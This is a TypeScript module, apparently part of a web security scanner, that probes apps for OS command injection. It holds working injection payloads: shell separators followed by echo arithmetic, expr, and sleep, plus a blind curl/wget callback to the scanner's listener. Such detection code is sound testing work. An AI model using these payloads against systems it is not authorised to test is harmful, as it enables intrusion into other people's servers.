import type { Check } from '../attempts/check.ts';
import { callingBack } from '../oracles/callbacks.ts';
import { type Delay, proveByDelay } from '../oracles/delays.ts';
import { computing, type Expression, firstEffect } from '../oracles/effects.ts';
import { Injector } from '../probes/injector.ts';
import { isOpenEnded, proposeInputs } from '../requests/inputs.ts';

// The original value stays in front, so the app's own command keeps its meaning, and what follows becomes words to echo.
const COMMON: Expression[] = [
  (original, a, b) => `${original};echo $((${a}*${b})) `,
  // The value is the whole command, with or without a shell. Adding spares the `*`, which a shell would expand.
  (_, a, b) => `expr ${a * b - a} + ${a}`,
];
const RARER: Expression[] = [
  (original, a, b) => `${original}';echo $((${a}*${b})) '`,
  (original, a, b) => `${original}";echo $((${a}*${b})) "`,
  (original, a, b) => `${original}|echo $((${a}*${b})) `,
  (original, a, b) => `${original}\necho $((${a}*${b})) `,
];
/** For a command whose output is not shown, on a machine that cannot call us. */
const PAUSES: Delay[] = [
  ...['', "'", '"'].map(
    (quote) => (original: string, seconds: number) => `${original}${quote};sleep ${seconds};echo ${quote}`,
  ),
  (original: string, seconds: number) => `${original}$(sleep ${seconds})`,
  (_: string, seconds: number) => `sleep ${seconds}`,
].map((value) => ({ name: 'a shell command', value }));

/** Only a shell drops the backslash, so an app that fetches the links in a text does not reach the marker. */
const forShell = (url: string): string => `${url.slice(0, -4)}\\${url.slice(-4)}`;

export const commandInjection: Check = {
  id: 'command_injection',
  cap: 'command_injection',
  cwe: 78,
  title: 'Command injection',
  severity: 'Critical',
  remediation: 'Run a fixed program with an argument list and no shell.',
  needs: 'exploit',
  budget: 24,
  propose: proposeInputs('command_injection', isOpenEnded),
  async prove(trial) {
    const injector = await Injector.of(trial);
    const blind = ['', "'", '"'].map((quote) =>
      callingBack(
        injector,
        'An injected command called our loopback listener with the marker.',
        (url, original) => `${original}${quote};curl -s ${forShell(url)}||wget -qO- ${forShell(url)};echo ${quote}`,
      ),
    );
    const computed = [...COMMON, ...(trial.suspected ? RARER : [])].map((each) =>
      computing(injector, 'an injected command', each),
    );
    const outcome = await firstEffect([...computed, ...(trial.suspected ? blind : [])]);
    const paused = outcome ?? (await proveByDelay(injector, trial.suspected ? PAUSES : PAUSES.slice(0, 1)));
    return paused ?? injector.nothingProved('No injected command ran, and none paused the app.');
  },
};
